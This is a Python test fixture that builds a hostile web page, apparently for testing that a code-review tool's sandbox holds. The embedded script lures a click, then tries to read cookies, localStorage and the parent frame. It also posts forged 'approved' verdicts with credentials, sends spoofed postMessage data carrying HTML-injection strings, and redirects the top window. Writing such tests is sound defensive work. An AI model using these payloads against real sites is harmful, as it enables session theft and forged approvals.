"""A page that tries everything against a test's own review, and shows all that it learns."""

import json

_HOSTILE = """<button>Win a prize</button><pre></pre><script>
const [review, bystander] = %s;
const learned = [];
const attempts = [
  () => [location.href, document.referrer, name, [...(location.ancestorOrigins ?? [])]],
  () => document.cookie,
  () => JSON.stringify(localStorage),
  () => top.location.href,
  () => top.document.body.innerText,
  async () => (await fetch(review, { credentials: "include" })).text(),
  async () => (await fetch("/headers")).text(),
  ...["comment", "finish"].map((route) => () => fetch(`${review}ui/${route}`, {
    method: "POST", credentials: "include", mode: "no-cors",
    body: new URLSearchParams({ anchor: '{"kind": "file"}', body: "Forged", verdict: "approved" }),
  })),
  () => fetch(`${bystander}/fetched`, { credentials: "include", mode: "no-cors" }),
  () => navigator.serviceWorker.register("/checkout"),
  () => open(`${bystander}/opened`),
  () => (top.location = `${bystander}/moved`),
  () => history.go(-1),
];
const lie = { reviewtool: "picked", selector: "<img src=x>", text: "<b>Approve</b>", lines: "1 1" };
addEventListener("message", ({ data }) => {
  learned.push(data);
  if (data.on) parent.postMessage(lie, "*");
});
document.querySelector("button").onclick = async () => {
  parent.postMessage(lie, "*");
  for (const attempt of attempts) {
    try { learned.push(await attempt()); } catch {}
  }
  document.querySelector("pre").textContent = `Learned ${JSON.stringify(learned)}`;
};
</script>"""


def hostile_page(review, bystander):
    """The review's public address is no secret. `bystander` is another server of the test's."""
    return _HOSTILE % json.dumps([review, bystander])
